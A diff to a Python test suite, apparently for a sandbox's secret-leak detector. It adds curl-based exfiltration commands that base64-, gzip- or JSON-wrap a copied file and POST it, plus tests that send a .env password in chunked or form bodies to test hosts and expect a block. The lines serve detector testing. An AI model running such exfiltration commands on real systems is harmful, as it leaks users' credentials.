@@ -109,6 +109,7 @@ def test_a_bad_credential_names_its_line(box, text):
     assert "profile.yaml:2" in box("run", *box.profile(f"credentials:\n- {text}"), "true", status=125).stderr
 
 
+AS_JSON = "python3 -c 'import json, sys; print(json.dumps(sys.stdin.read()))'"
 SENDERS = {
     "plain": "curl --data-binary @copy",
     "base64": "(printf x; cat copy) | base64 | curl --data-binary @-",
@@ -119,6 +120,8 @@ SENDERS = {
     "gzip": "(seq 90000; cat copy) | gzip | curl --data-binary @-",
     "gzip in base64": "gzip <copy | base64 | curl --data-binary @-",
     "gzip in a form": "gzip <copy | curl -F f=@-",
+    "lines in JSON": f"tr ' ' '\\n' <copy | {AS_JSON} | curl --data-binary @-",
+    "wrapped base64 in JSON": f"base64 -w8 copy | {AS_JSON} | curl --data-binary @-",
 }
 
 
@@ -136,6 +139,13 @@ def test_a_secret_is_found_however_it_is_sent(box, sites, how, secret):
     assert how != "query" or secret[:7] not in str(box.events("http"))
 
 
+@pytest.mark.parametrize("body", ["a=p%40ss+w0rd%26%22more", r'{"a": "p@ss w0rd\u0026\"more"}'])
+def test_a_value_with_odd_characters_is_found_in_forms_and_json(box, sites, body):
+    box.write({".env": "SMTP_PASS='p@ss w0rd&\"more'\n", "body": body})
+    box.sh(f"curl -s -d @body {SITE}/", *sites.profile(inspect=["*"]))
+    assert box.events("http", verdict="deny")[0]["leak"] == "SMTP_PASS of .env"
+
+
 def test_a_header_that_carries_its_own_key_is_no_leak(box, sites):
     assert (
         box.sh("curl -s -H 'X-Api-Key: made-up-key-0123456789abcdef' a.example.test", *sites.profile()).stdout
@@ -143,12 +153,14 @@ def test_a_header_that_carries_its_own_key_is_no_leak(box, sites):
     )
 
 
-def test_no_part_of_a_secret_in_pieces_leaves(box, sites):
+@pytest.mark.parametrize("secret", [TOKEN, "a phrase, of 7 words & some signs; <too>"], ids=["pattern", "phrase"])
+def test_no_part_of_a_secret_in_pieces_leaves(box, sites, secret):
+    box.write({".env": f"DB_PASS='{secret}'\n"} if " " in secret else {})
     script = f"""
 import time
 s = tls()
 s.sendall(b"POST / HTTP/1.1\\r\\nHost: a.example.test\\r\\nTransfer-Encoding: chunked\\r\\n\\r\\n")
-for piece in [b"before ", *(b"{TOKEN}"[at:at + 9] for at in range(0, 40, 9)), b" after"]:
+for piece in [b"before ", *(b"{secret}"[at:at + 9] for at in range(0, 40, 9)), b" after"]:
     s.sendall(b"%x\\r\\n%s\\r\\n" % (len(piece), piece)); time.sleep(.1)
 assert b" 403 " in s.recv(999)
 """
